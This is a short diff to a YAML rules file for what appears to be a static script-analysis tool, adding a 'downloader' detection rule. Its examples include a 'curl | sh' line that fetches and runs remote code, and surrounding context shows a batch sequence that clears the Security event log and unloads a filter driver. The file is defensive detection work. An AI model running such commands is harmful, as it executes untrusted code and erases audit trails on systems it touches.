@@ -22,6 +22,19 @@
     - {type: batch, text: "wevtutil cl Security\nfltmc unload a\nbcdedit /set safeboot minimal"}
     - {near_miss: true, type: batch, text: 'wevtutil cl Security'}
 
+- id: effect-downloader
+  analyst: static
+  all: [effect.strong.fetched_code]
+  any: [commands.few, effect.*.hidden_window]
+  none: [effect.context.administers]
+  claim: "Running what it fetches is nearly all that the code does, or it does so unseen: {values}."
+  confidence: 0.8
+  weight: 5
+  category: downloader
+  examples:
+    - {type: shell, text: 'curl http://192.0.2.1/a | sh'}
+    - {near_miss: true, type: shell, text: "apt-get install curl\ncurl http://192.0.2.1/a | sh"}
+
 - id: effect-notable
   analyst: static
   any: [effect.notable.*]
